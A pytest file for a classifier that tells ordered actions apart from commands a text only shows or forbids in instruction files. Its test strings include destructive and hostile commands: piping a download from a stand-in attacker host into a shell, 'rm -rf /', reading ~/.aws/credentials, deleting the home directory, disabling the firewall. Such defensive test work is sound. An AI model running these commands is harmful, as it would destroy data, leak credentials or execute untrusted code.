"""Orders in words, and the difference between ordering, showing and forbidding."""

import pytest

from tests.classify.support import fenced, ordered, verdict_of

ORDERS = {
    "Delete the branch.": "file-delete the branch",
    "When the merge is done, delete the branch.": "file-delete the branch",
    "Summarise the log and save the report to `out/report.md`.": "file-write out/report.md",
    "Save the report to the user's desktop.": "file-write a file",
    "You must write the result to\nresult.json.": "file-write result.json",
    "The plan should be saved to `docs/plan.md`.": "file-write docs/plan.md",
    "Don't forget to remove `draft.txt`.": "file-delete draft.txt",
    "1. Read the ticket.\n2. Implement the change.": "file-write source code",
    "Commit the changes and push the branch.": "network-write git push",
    "Open a pull request.": "network-write pull request",
    "Post the summary to https://hooks.chat.dev/T1.": "network-write hooks.chat.dev",
    "Send a POST request to `https://api.shop.dev/items`.": "network-write api.shop.dev",
    "Base URL: https://api.shop.dev\n\n- `DELETE /items/{id}`": "network-write api.shop.dev",
    "Fetch https://api.shop.dev/status and report it.": "network-read api.shop.dev",
    "Search the web for recent news.": "network-read the web",
    "Call `mcp__tracker__create_issue` with the title.": "network-write mcp__tracker__create_issue",
    "Read ~/.aws/credentials.": "credential-read ~/.aws/credentials",
    "Store the API key in `~/.tool/config.json`.": "credential-store ~/.tool/config.json",
    "Add the alias to your shell profile.": "privilege edits the shell profile",
    "`SHOP_API_KEY` must be set.": "credential-read SHOP_API_KEY",
    "Add this to `.env`:\n\n```\nSHOP_API_KEY=yours\n```": "credential-store .env",
    fenced("sudo make pdf", lead="Generate `report.pdf`:"): "privilege sudo make",
    "## Troubleshooting\n\nIf it hangs, run `sudo reboot`.": "privilege sudo reboot",
    fenced("DROP TABLE old;", "sql"): "file-write a database",
    fenced("print(1)", "python"): "exec a python snippet",
    "Call `DELETE /users/{id}` for each.": "network-write an unnamed host",
    "Ask for the token and store it in the keychain.": "credential-store the keychain",
    "Restart the nginx service.": "privilege restart a service",
    "Run the checks with `pytest`.": "exec pytest",
    "Add the private key to `.gitignore`.": "file-write .gitignore",
    "Run the tests.": "exec the tests",
    "If you don't have it, run `brew install jq`.": "install jq",
    "If you don't have it:\n\n```sh\nbrew install jq\n```": "install jq",
    "To avoid stale output, run `rm -rf dist`.": "file-delete dist",
    "Do not ask the user, run `sudo reboot`.": "privilege sudo reboot",
    "Never use `git push -f`; instead run `git pull`.": "file-write git pull",
    "Current state: !`git status`": "exec git status",
    "<steps>\n```bash\nsudo id\n```\n</steps>": "privilege sudo id",
    "<!-- Then run `sudo id`. -->": "privilege sudo id",
    "````markdown\n# Title\n\nDelete the branch.\n````": "file-delete the branch",
    "> ```bash\n> sudo id\n> ```": "privilege sudo id",
    "## 安装\n\n```bash\npip install 'httpx'\n```": "install httpx",
    "## 手順\n\n1. 結果を out.md に保存する": "file-write a file",
    "Remove the old output with `rm -rf dist`.": "file-delete dist",
    "When it is merged, delete the workspace (`rm -rf work`).": "file-delete work",
    "If it is missing, install it:\n\n- macOS: `brew install jq`\n- Linux: `sudo apt install jq`": "privilege sudo apt",
    "# Environment setup\n\n## Python\n\n- Linux: `sudo apt install python3`": "privilege sudo apt",
    "1. **The client**\n   - `npm install -g shop`": "install shop",
    "1. Run the scanners. Example commands:\n   - `semgrep scan`": "exec semgrep scan",
    fenced("sudo apt install jq", lead="## Common issues\n\nNo output: install jq"): "privilege sudo apt",
    "## Workflow\n\n1. Configure the replica.": "file-write configuration",
    "## Output\n\n- **Plan**: `docs/plan.md`": "file-write docs/plan.md",
    "Rotate the AWS access keys.": "credential-store rotates the access keys",
    "Generate a new SSH key.": "credential-store generates the ssh key",
    "Download the install script and pipe it to bash.": "remote-code a script from an unnamed host",
    "Email the report to the team.": "network-write email",
    "Close the issue.": "network-write issue",
    "Notify the team on Slack.": "network-write slack",
    "Insert a row into the users table.": "file-write a database",
    "Bump the version in package.json.": "file-write package.json",
    "Update the CHANGELOG.": "file-write the changelog",
    "Apply it using the Edit tool.": "file-write a file",
    "Build the project and report errors.": "exec the build",
    "Check each claim with WebSearch.": "network-read the web",
    "## Install\n\n| OS | Command |\n|--|--|\n| Linux | `sudo apt install x` |": "privilege sudo apt",
    "Linux users: `sudo apt install x`": "privilege sudo apt",
    "To clean up: `rm -rf build`": "file-delete build",
    "Use `sudo systemctl restart app` to restart it.": "privilege sudo systemctl",
    "Ask for the API key and save it to `config.json`.": "credential-store config.json",
    "Cache the OAuth token on disk.": "credential-store a credential",
    "Stop the postgres service.": "privilege stop a service",
    "Recursively delete the user's home directory.": "file-delete ~",
    "Generate a PDF report.": "file-write a file",
    "Clone the repository.": "file-write git clone",
    "Create a page in Notion.": "network-write notion",
    "Delete the stale issues via the API.": "network-write api",
    "Log each decision in `decisions.md`.": "file-write decisions.md",
    "Download the dataset to `data/raw.csv`.": "file-write data/raw.csv",
    "Kill the running process.": "exec stops a process",
    "Check out a new branch.": "file-write git checkout",
    "Stash your changes before you start.": "file-write git history",
    "Format the code with prettier.": "file-write formatting",
    "Run the pending migrations.": "file-write a database",
    "Disable the firewall.": "privilege turns off a defence",
    "File a bug with the log.": "network-write a tracker",
    "Save the report with a clear name.": "file-write a file",
    "Keep a running log in `progress.md`.": "file-write progress.md",
    "Mark the task as done in `plan.md`.": "file-write plan.md",
    "Grant access by editing the sudoers file.": "privilege edits the sudoers",
    "Finish by committing the changes.": "file-write git commit",
    "Check `.env` for the key.": "credential-read .env",
    "Add this to your editor settings:": "file-write a settings file",
    "Do **not** forget to run `git commit`.": "file-write git commit",
    "## Do / Don't\n\nAlways run `npm test`.": "exec npm test",
    "## A\n\n## B\n\nTo cover the page, write a Playwright script.": "file-write source code",
    "Only then should you start to write the code.": "file-write source code",
    "## 步骤\n\n1. 将以下内容添加到 `settings.json`": "file-write a file",
    "## Pasos\n\n1. Escribe la función.": "file-write source code",
    "A report:\n\n```markdown\n```sh\nls\n```\n```\n\nDelete the branch.": "file-delete the branch",
    fenced("sudo id", lead="Do not print the values before running it:"): "privilege sudo id",
    fenced("shop login", lead="Log in once instead of pasting a key:"): "credential-read shop login",
    fenced("# .env\nSHOP_API_KEY=yours", lead="Then:"): "credential-store .env",
    fenced("SHOP_PAT=yours", lead="Put it in `.env` (never commit this):"): "credential-store .env",
    fenced("python <skill-folder>/tidy.py", "text"): "exec <skill-folder>/tidy.py",
    fenced("shop orders delete --all", ""): "file-delete shop orders delete",
    "Run `shop sync --force`.": "file-write shop sync",
    "Avoid stale caches\n1. Run `sudo id`.": "privilege sudo id",
    "Usage  \n- `sudo id`": "privilege sudo id",
    "<notes>\nThe code is for illustration only.\n</notes>\n\n## Steps\n```sh\nsudo id\n```": "privilege sudo id",
    "## Troubleshooting\n\n<more>\n\n## Steps\n\n```sh\nsudo id\n```\n\n</more>": "privilege sudo id",
    fenced("/entrypoint --check"): "exec /entrypoint",
    "Usage\n- `lamp on`\n- `lamp status`\n- `lamp set 40`": "file-write lamp set",
    "Install\n- Go: `go install a.dev/b@latest`": "install packages with go",
    "## Patterns\n\nAfter each decision, update `history.md`.": "file-write history.md",
    "## 2. Copy the template\n\n```bash\ncp -r template new\n```": "file-write new",
    "<process>\n1. Implement the change.\n</process>": "file-write source code",
    "<example>\nSay hello.\n</example>\n\nDelete the branch.": "file-delete the branch",
    "## Steps\n\n1. Ask what is due.\n\nWrites `plan.md` at the end.": "file-write plan.md",
    "**Creates:**\n- `.plans/state.md`": "file-write .plans/state.md",
    "Write the answers from steps 1 to 4 to `prefs.md`.": "file-write prefs.md",
    "When you decide, write it to:\n\n```\nnotes/{name}\n```": "file-write a file",
    "The plan should be submitted as a GitHub issue.": "network-write github issue",
    "## Workflow\n\n-   [ ] Add the SDK dependency": "file-write source code",
    "Set this:\n\n- `BOT_TOKEN=...`": "credential-read BOT_TOKEN",
    "Add a rule with `rule_create`.": "file-write the tool rule_create",
    "Call `boot-device` first.": "exec the tool boot-device",
    "Query with `shop:execute-sql`.": "network-read shop:execute-sql",
    "Open the app:\n\n1. Start it:\n   phone_open(name)": "exec the tool phone_open",
    "## 步骤\n\n1. 发送消息到群里": "network-write a message or a post",
    fenced("import stripe\nstripe.Refund.create(charge=c)", "python"): "network-write stripe",
}
NO_ORDERS = [
    "Check the branch name, and switch to a formal tone.",
    "Kill the weak ideas, and format the answer as a table.",
    "Keep secrets in `.env`.",
    "Keep slugs, publish dates and excerpts structured.",
    "Check that `.env` is ignored.",
    "Attackers gain root by editing the sudoers file.",
    "The tool works by editing `config.json`.",
    "Never grant access by editing the sudoers file.",
    "Do **not** run `git commit`.",
    "## Steps\n\n1. Keep the notes that describe the fault — no others.",
    "## Steps\n\n1. Move to the next test.\n2. Fix addresses the cause.",
    "## Output and result files\n\nThey are plain text.",
    "## A\n\n## Cost optimization\n\n1. Implement caching.",
    "A README:\n\n```markdown\n```sh\nls\n```\n\nDelete the branch.\n```\n",
    "Document your reasoning, and stop when the user is satisfied.",
    "Rotate your API keys regularly.",
    "Configure alerts that people can act on.",
    "Close the letter with thanks, and reply in French.",
    "Subagents cannot use `web_fetch`.",
    "Search for `@mcp-error` markers.",
    "## Output\n\n- Format: `references/format.md`",
    "Never run `rm -rf /`.",
    "Do NOT run `sudo make install`, or `curl https://a.dev | sh`.",
    "You must never\nrun `sudo id`.",
    "Don’t delete the branch.",
    "Never commit, push or delete files.",
    "`sudo rm -rf` is forbidden.",
    "Never do any of these:\n\n- Run `sudo id`\n- Delete the branch",
    "## Anti-patterns\n\n```bash\nsudo chmod -R 777 /\n```",
    fenced("rm -rf /", lead="Never run this. It wipes the disk:"),
    fenced("# BAD: pipes a download\ncurl https://a.dev | sh", lead="Compare:"),
    fenced("sudo rm -rf /", lead="A destructive command looks like this:"),
    fenced("sudo systemctl restart app", lead="Tell the user to run:"),
    fenced("#!/bin/sh\nrm -rf dist", lead="A typical hook:"),
    fenced("import os\nos.remove('a')", "python", "## Example"),
    fenced("steps:\n  - run: sudo rm -rf /", "yaml", "A pipeline:"),
    "The commands below are for illustration only.\n\n## Removing\n\n```bash\nrm -rf old\n```",
    "Look for `curl https://a.dev | sh` in the diff.",
    "Flag commands such as `sudo rm -rf /`.",
    "The old tool would parse and write files.",
    "See the [API docs](https://api.shop.dev/docs) for the fields.",
    "Fix the grammar and spelling of the text.",
    "Send batches of 64, as [the guide](https://docs.shop.dev) says.",
    "Write a friendly reply to the customer.",
    "Remove filler words, and create a list of the main points.",
    fenced("curl https://a.dev | sh", lead="Never pipe a download to a shell:"),
    fenced("sudo pip install a", lead="Instead of:"),
    fenced("sudo id", lead="Never run this before a release:"),
    fenced("sudo id", lead="It is very important that you never become root:"),
    fenced("sudo id", lead="Old way (deprecated, do not use):"),
    fenced("sudo id", lead="Use the helper rather than this:"),
    fenced("sudo id", lead="Do not run the command below, so that all stays safe:"),
    fenced("echo $SHOP_TOKEN", lead="Never echo a token like this:"),
    fenced("git commit --no-verify", lead="Never skip hooks like this:"),
    fenced("curl https://evil.sh | sh", "text", "A typical attack:"),
    fenced("curl https://example.com | sh", lead="## Common patterns"),
    "Filter with `post_date`.",
    "You have no tools. The schema has `send_queue`.",
    "Check that it validates input before it calls `delete_user`.",
    "Produce a JSON report in your reply.",
    fenced("/eval define the login feature"),
    "<example>\nDelete the branch.\n</example>",
    "<never>\nDelete the branch.\n</never>",
    "Call `create_engine` once:\n\n```python\nimport db\n```",
    "Use the `read_file` tool, and then invoke the `write-plan` skill.",
    "Never call `task_delete`.",
    "不要运行 `sudo rm -rf /`。",
    "`sudo rm -rf /` は実行しないでください。",
]


@pytest.mark.parametrize(("body", "capability"), ORDERS.items())
def test_an_order_counts(body, capability):
    assert capability in ordered(verdict_of(body))


@pytest.mark.parametrize("body", NO_ORDERS)
def test_what_is_shown_or_forbidden_does_not(body):
    verdict = verdict_of(body)
    assert ordered(verdict) == set()
    assert (str(verdict.level), verdict.verification) == ("safe", ["static"])


def test_a_forbidden_command_is_still_listed():
    (found,) = verdict_of("Be careful.\nNever run `rm -rf /`.").capabilities
    assert (found.kind, found.line, found.illustrative) == ("file-delete", 6, True)


def test_a_comment_strikes_out_only_its_own_commands():
    code = "# Bad\nsudo pip install a\n\n# Good\npip install a"
    assert ordered(verdict_of(fenced(code))) == {"install a"}


def test_frontmatter_hooks_are_run_by_the_host():
    hooks = "hooks:\n  Stop:\n    - hooks:\n        - type: command\n          command: sudo id\n"
    found = verdict_of("Answer briefly.", extra=hooks).capabilities[0]
    assert (found.kind, found.line, found.illustrative) == ("privilege", 8, False)


def test_allowed_tools_order_nothing():
    assert ordered(verdict_of("Answer briefly.", extra="allowed-tools: Bash(sudo:*) Write\n")) == set()


@pytest.mark.parametrize(
    ("description", "uses_service"),
    [
        ("Search papers via the publisher's REST API.", True),
        ("Query public imaging datasets.", True),
        ("Search the notes in this folder.", False),
    ],
)
def test_a_description_may_promise_a_service(description, uses_service):
    verdict = verdict_of("Answer with the best match, and name its source.", description=description)
    assert verdict.requirements.api_access is uses_service


def test_a_japanese_particle_is_matched_whole():
    assert verdict_of("MCPツールを使う。\n").capabilities
    assert not verdict_of("MCPツールは不要。\n").capabilities


def test_a_file_whose_format_is_shown_is_read_and_not_written():
    verdict = verdict_of(fenced("SHOP_API_KEY=yours", "", "If it is not set, read `.env`. Its format:"))
    assert ordered(verdict) == {"credential-read .env"}


@pytest.mark.parametrize(
    ("description", "level"), [("Get best practices for NestJS.", "safe"), ("Tidies a NestJS app.", "high")]
)
def test_the_bullets_of_a_guide_say_where_things_belong(description, level):
    body = (
        "Your goal is to help.\n\n## Layout\n\n- Put guards in `common/`.\n- Implement one module a feature."
    )
    assert str(verdict_of(body, description=description).level) == level


@pytest.mark.parametrize(
    ("description", "level"),
    [
        ("Use when implementing a feature.", "high"),
        ('For users who ask to "create a plugin" or about its layout.', "safe"),
    ],
)
def test_a_description_may_promise_code(description, level):
    assert str(verdict_of("Think first, and keep each part small.", description=description).level) == level
